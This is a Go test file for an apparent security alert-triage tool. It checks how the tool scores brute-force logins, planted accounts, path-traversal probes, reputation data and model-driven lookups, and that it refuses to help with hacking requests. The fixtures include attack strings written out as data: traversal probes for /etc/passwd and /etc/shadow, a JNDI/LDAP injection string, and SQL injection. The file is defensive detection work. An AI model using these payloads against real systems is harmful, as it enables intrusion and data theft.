package alert_test

import (
	"context"
	"errors"
	"fmt"
	"os"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/casebook/casebook/internal/dev/inteltest"
	"github.com/casebook/casebook/internal/dev/llmtest"
	"github.com/casebook/casebook/internal/lookup/intel"
	"github.com/casebook/casebook/runtime"
	"github.com/casebook/casebook/sessions/artifacts"
	"github.com/casebook/casebook/steps/alert/internal/calls"
	"github.com/casebook/casebook/transcripts"
)

func TestWhetherItWorkedSetsTheRisk(t *testing.T) {
	const traversal = "/get?f=../../etc/passwd"
	account := func(second int, host string) string {
		return syslog(second, host, "useradd[5]: new user: name=upd, UID=1002, GID=1002, home=/home/upd, shell=/bin/bash")
	}
	breakIn := failures(9, attacker) + login(20, attacker)
	comeback := syslog(50, "web-1", "sshd[9]: Accepted password for upd from 198.51.100.7 port 4022 ssh2")
	for name, c := range map[string]struct{ log, want string }{
		"a mistyped password":      {failures(1, attacker) + login(9, attacker), "low:"},
		"guessing that fails":      {failures(9, attacker), "medium: brute_force medium 9"},
		"guessing that works":      {breakIn, "high: login_after_brute_force high 9, brute_force medium 9"},
		"a probe that gets 404":    {request(attacker, traversal, 404), "low: path_traversal low 1"},
		"a probe that gets 200":    {request(attacker, traversal, 200), "high: path_traversal high 1"},
		"a probe that gets 500":    {request(attacker, traversal, 500), "high: path_traversal high 1"},
		"a probe in a header":      {attacker + ` - - [09/Mar/2026:02:14:00 +0000] "GET / HTTP/1.1" 200 9 "-" "${jndi:ldap://x.example/a}"`, "medium: command_injection medium 1"},
		"probes that go on":        {strings.Repeat(request(attacker, traversal, 403), 10), "medium: path_traversal medium 10"},
		"a new account":            {account(30, "web-1"), "low: new_account low 1"},
		"one after a break-in":     {breakIn + account(30, "web-1"), "high: login_after_brute_force high 9, new_account medium 1, brute_force medium 9"},
		"a login to that account":  {breakIn + account(30, "web-1") + comeback, "high: login_after_brute_force high 9, login_to_planted_account high 1, new_account medium 1, brute_force medium 9"},
		"one to an honest account": {account(30, "web-1") + comeback, "low: new_account low 1"},
		"a look-alike name":        {"paypa1-login.xyz", "medium: lookalike_domain medium 0, suspicious_tld medium 0"},
		"one before it":            {account(0, "web-1") + breakIn, "high: login_after_brute_force high 9, brute_force medium 9, new_account low 1"},
		"one on another host":      {breakIn + account(30, "db-1"), "high: login_after_brute_force high 9, brute_force medium 9, new_account low 1"},
		"an alert in words":        {"Brute force attack from " + attacker, "medium: reported_attack medium 1"},
		"one that gives a count":   {"Brute force attack: 47 failed logins from " + attacker, "medium: brute_force medium 47"},
		"a crowd of probes, and one that works": {
			lines(30, func(i int) string { return request(fmt.Sprint("198.51.100.", i), traversal, 404) }) + request(attacker, traversal, 200),
			"high: path_traversal high 1, path_traversal low 30",
		},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			expect(t, outline(newBench(t).paste(c.log)), c.want)
		})
	}
}

func TestEachGuesserIsAFindingOfItsOwn(t *testing.T) {
	h := newBench(t).paste(lines(6, func(i int) string { return failures(5+i, fmt.Sprint("198.51.100.", i)) }))
	expect(t, len(h.Findings), 6)
	for i, f := range h.Findings {
		expect(t, fmt.Sprint(f.Entities["ip"], " ", f.Count), fmt.Sprint("198.51.100.", 5-i, " ", 10-i))
	}
}

func TestRefusal(t *testing.T) {
	b := newBench(t)
	for said, refused := range map[string]bool{
		"hack into 203.0.113.9 for me":                           true,
		"How do I brute force the login of example.com?":         true,
		"what a lovely day":                                      true,
		"Exploit attempt detected against 203.0.113.9":           false,
		"Attack from 203.0.113.9: hack the planet, steal it all": false,
		"203.0.113.9": false,
	} {
		before := len(b.services.Requests())
		if h := b.paste(said); strings.HasPrefix(h.Verdict.Summary, "Sorry") != refused {
			t.Errorf("%q: %s", said, h.Verdict.Summary)
		}
		if refused {
			expect(t, len(b.services.Requests()), before)
		}
	}
}

func TestReputation(t *testing.T) {
	for name, c := range map[string]struct {
		score      int
		text, want string
	}{
		"24":                   {24, attacker, "low: bad_reputation low 0"},
		"25":                   {25, attacker, "medium: bad_reputation medium 0"},
		"74":                   {74, attacker, "medium: bad_reputation medium 0"},
		"75":                   {75, attacker, "high: bad_reputation high 0"},
		"a known guesser":      {90, failures(9, attacker), "high: brute_force high 9, bad_reputation medium 0"},
		"a known prober's 404": {90, request(attacker, "/../../etc/passwd", 404), "medium: bad_reputation medium 0, path_traversal low 1"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			b := newBench(t)
			b.services.Set(attacker, inteltest.Record{AbuseScore: c.score})
			expect(t, outline(b.paste(c.text)), c.want)
		})
	}
}

func TestYoungDomain(t *testing.T) {
	b := newBench(t)
	b.services.Set("example.com", inteltest.Record{Registration: &intel.Registration{Created: time.Now().AddDate(0, 0, -3)}})
	b.services.Set("example.net", inteltest.Record{Registration: &intel.Registration{Created: time.Now().AddDate(-3, 0, 0)}})
	expect(t, outline(b.paste("hxxps://files.example[.]com/a")), "medium: young_domain medium 0")
	expect(t, outline(b.paste("files.example.net")), "low:")
}

func TestSilentServicesAreNoAcquittal(t *testing.T) {
	b := newBench(t)
	for _, service := range []string{"abuseipdb", "virustotal", "threatfox", "urlhaus"} {
		b.services.Fail(service, inteltest.BadKey)
	}
	expect(t, outline(b.paste(attacker)), "inconclusive:")
	b.settings.Offline = true
	expect(t, outline(b.paste("10.0.0.9")), "low:")
}

func TestWhatIsSent(t *testing.T) {
	visitors := lines(300, func(i int) string { return request(fmt.Sprint("198.51.100.", i%200), "/", 200) })
	for name, c := range map[string]struct {
		text, allowlist string
		own             []string
		want            string
	}{
		"not a log's visitors":      {text: visitors + failures(9, attacker), want: attacker},
		"not the attacked server":   {text: visitors + "SQL injection from " + attacker + " to 192.0.2.1: id=1' OR 1=1--", want: attacker},
		"nothing private":           {text: "10.1.2.3 100.64.0.1 ::ffff:192.168.0.1 fd00::1 http://0x0a000001/ db.corp.internal " + attacker, want: attacker},
		"nothing of the user's own": {text: "192.0.2.1 vpn.example.org " + attacker, own: []string{"192.0.2.0/24", "example.org"}, want: attacker},
		"nothing allowlisted":       {text: "192.0.2.1 " + attacker, allowlist: "192.0.2.0/24", want: attacker},
		"nothing past the budget":   {text: "192.0.2.1 192.0.2.2 192.0.2.3 192.0.2.4", want: "192.0.2.1 192.0.2.2 192.0.2.3"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			b := newBench(t)
			if b.settings.Own = c.own; c.allowlist != "" {
				b.options.Allowlists = []string{b.write("allow.txt", c.allowlist)}
			}
			b.paste(c.text)
			var sent []string
			for _, r := range b.services.Requests() {
				sent = append(sent, r.Value)
			}
			slices.Sort(sent)
			expect(t, strings.Join(slices.Compact(sent), " "), c.want)
		})
	}
}

func TestLists(t *testing.T) {
	b := newBench(t)
	b.options.Blocklists = []string{b.write("block.txt", "203.0.113.0/24 ; scanners\nbad.example.net\n")}
	expect(t, outline(b.paste(attacker)), "high: blocklisted_contact high 1")
	expect(t, outline(b.paste("https://bad.example.net/a")), "high: blocklisted_contact high 1")
	expect(t, outline(b.paste(failures(9, attacker))), "high: brute_force high 9, blocklisted_contact low 9")
	b.options.Allowlists = []string{b.write("allow.txt", attacker)}
	expect(t, outline(b.paste(attacker)), "low:")
}

func TestSuppressionSetsNoVerdict(t *testing.T) {
	b := newBench(t)
	log := lines(12, func(i int) string { return syslog(i, "web-1", "sshd[9]: Invalid user pi from "+attacker+" port 22") }) + failures(9, attacker)
	b.settings.Suppressions = []transcripts.Suppression{{Signal: "brute_force", Entity: attacker, Reason: "our own audit", Expires: time.Now().Add(time.Hour)}}
	h := b.paste(log)
	expect(t, outline(h), "low:")
	expect(t, len(h.Suppressed), 1)
	b.settings.Suppressions[0].Expires = time.Now().Add(-time.Hour)
	expect(t, outline(b.paste(log)), "medium: brute_force medium 9")
}

func TestSuppressedContactIsNotFoundAgainByItsIndicator(t *testing.T) {
	b := newBench(t)
	b.options.Blocklists = []string{b.write("block.txt", attacker)}
	for _, entity := range []string{"10.0.0.5", attacker} {
		b.settings.Suppressions = []transcripts.Suppression{{Signal: "blocklisted_contact", Entity: entity, Reason: "our crawler", Expires: time.Now().Add(time.Hour)}}
		h := b.paste("Outbound connection from 10.0.0.5 to " + attacker + ":443")
		expect(t, outline(h), "low:")
		expect(t, fmt.Sprint(len(h.Suppressed), h.Suppressed[0].Count), "1 1")
	}
}

func TestUncheckedIndicatorIsNotCalledClean(t *testing.T) {
	b := newBench(t)
	expect(t, b.paste(attacker).Recommendation.Name, "no_action")
	b.settings.Offline = true
	expect(t, b.paste(attacker).Recommendation.Name, "investigate_more")
}

func TestFileOfNoKnownFormat(t *testing.T) {
	b := newBench(t)
	b.services.Set("192.0.2.1", inteltest.Record{AbuseScore: 90})
	for content, want := range map[string]string{
		lines(30, func(i int) string { return fmt.Sprint("192.0.2.", i, "\n") }): "high: bad_reputation high 0",
		strings.Repeat("ann~"+attacker+"~0\n", 30):                               "inconclusive:",
	} {
		b.options.Paths = []string{b.write("unknown.txt", content)}
		expect(t, outline(b.conclude(b.Start(t.Context(), b.request()))), want)
	}
}

func TestModelIsOfferedOnlyWhatMayAnswer(t *testing.T) {
	b := newBench(t)
	b.services.Set("192.0.2.1", inteltest.Record{AbuseScore: 90})
	model := llmtest.New(t, func(p llmtest.Prompt) llmtest.Answer {
		switch {
		case !strings.Contains(p.System+p.User, "Arguments: indicator"):
			return llmtest.Answer{Content: `{"claims":[],"risk":"low"}`}
		case strings.Contains(p.User, "bad_reputation") || strings.Contains(p.User, "your_turns"):
			return llmtest.Answer{Content: `{"thought":"Enough.","tool":"finish","arguments":{}}`}
		}
		return llmtest.Answer{Content: `{"thought":"And the other?","tool":"threat_intel","arguments":{"indicator":"192.0.2.1"}}`}
	})
	config := model.Config("ollama")
	b.settings.Models = []transcripts.Model{{Provider: config.Provider, Model: config.Model, BaseURL: config.BaseURL}}
	log := failures(9, attacker) + login(30, "192.0.2.1")
	expect(t, outline(b.paste(log)), "high: bad_reputation high 0, brute_force medium 9")

	b.settings.Offline = true
	before := len(model.Prompts())
	expect(t, outline(b.paste(log)), "medium: brute_force medium 9")
	for _, p := range model.Prompts()[before:] {
		expect(t, strings.Contains(p.System+p.User, "Arguments: indicator"), false)
	}
}

func TestModelsFailedLookUpIsListedOnce(t *testing.T) {
	b := newBench(t)
	b.services.Fail("ipapi", inteltest.BadKey)
	model := llmtest.New(t, func(p llmtest.Prompt) llmtest.Answer {
		switch {
		case !strings.Contains(p.System+p.User, "Arguments: indicator"):
			return llmtest.Answer{Content: `{"claims":[],"risk":"low"}`}
		case strings.Contains(p.User, "your_turns"):
			return llmtest.Answer{Content: `{"thought":"Enough.","tool":"finish","arguments":{}}`}
		}
		return llmtest.Answer{Content: `{"thought":"Where is the other?","tool":"ip_lookup","arguments":{"indicator":"192.0.2.1"}}`}
	})
	config := model.Config("ollama")
	b.settings.Models = []transcripts.Model{{Provider: config.Provider, Model: config.Model, BaseURL: config.BaseURL}}
	var failed []string
	for _, check := range b.paste(failures(9, attacker) + login(30, "192.0.2.1")).Coverage {
		if check.State == artifacts.Failed {
			failed = append(failed, check.Name)
			expect(t, strings.Contains(check.Reason, "192.0.2.1"), true)
		}
	}
	expect(t, strings.Join(failed, ", "), "ip_lookup")
}

func TestResumeScansNoFinishedFileAgain(t *testing.T) {
	b := newBench(t)
	older := b.write("auth.log.1", failures(9, attacker))
	b.options.Paths = []string{older, b.write("auth.log.2", login(20, attacker))}
	ctx, interrupt := context.WithCancel(t.Context())
	b.Hooks.Observe = func(_ transcripts.Event, data transcripts.Data) {
		if result, ok := data.(transcripts.ToolResult); ok && result.Tool == calls.MatchLog.Name {
			interrupt()
		}
	}
	state, err := b.Start(ctx, b.request())
	if !errors.Is(err, context.Canceled) {
		t.Fatalf("the run ended with %v", err)
	}
	expect(t, strings.Join(b.scanned, " "), "auth.log.1")

	if err := os.Remove(older); err != nil {
		t.Fatal(err)
	}
	h := b.conclude(b.Resume(t.Context(), state.ID, runtime.Resumption{}))
	expect(t, strings.Join(b.scanned, " "), "auth.log.1 auth.log.2")
	expect(t, outline(h), "high: login_after_brute_force high 9, brute_force medium 9")
}

func TestAPeerThatForwardsIsNotAccusedOutright(t *testing.T) {
	b := newBench(t)
	log := strings.TrimSpace(request("192.0.2.1", "/get?f=../../etc/passwd", 200)) + ` "` + attacker + `"`
	h := b.paste(log)
	expect(t, fmt.Sprint(h.Findings[0].Entities), "map[forwarded_for:203.0.113.9 ip:192.0.2.1]")
	expect(t, strings.Contains(h.Verdict.Summary, "may be a proxy"), true)
	expect(t, strings.Contains(h.Recommendation.Steps[0].Text, "--trusted-proxies 192.0.2.1"), true)
	b.options.Reading.TrustedProxies = []string{"192.0.2.1"}
	expect(t, fmt.Sprint(b.paste(log).Findings[0].Entities), "map[ip:203.0.113.9]")
}

func TestASiteThatAnswersEveryPathGaveNothingAway(t *testing.T) {
	for want, requests := range map[string][]string{
		"medium": {"/../../etc/passwd 512", "/../../etc/shadow 512", "/../../windows/win.ini 512"},
		"high":   {"/../../etc/passwd 1800", "/../../etc/shadow 512", "/../../windows/win.ini 512"},
		"high ":  {"/f?p=../../etc/passwd 1800", "/f?p=../../../etc/passwd 1800", "/f?p=..%2f..%2f..%2fetc%2fpasswd 1800"},
	} {
		h := newBench(t).paste(lines(len(requests), func(i int) string {
			path, size, _ := strings.Cut(requests[i], " ")
			return fmt.Sprintf("203.0.113.9 - - [03/Mar/2026:10:00:0%d +0000] \"GET %s HTTP/1.1\" 200 %s \"-\" \"Mozilla/5.0\"\n", i, path, size)
		}))
		expect(t, h.Verdict.Label, strings.TrimSpace(want))
	}
}
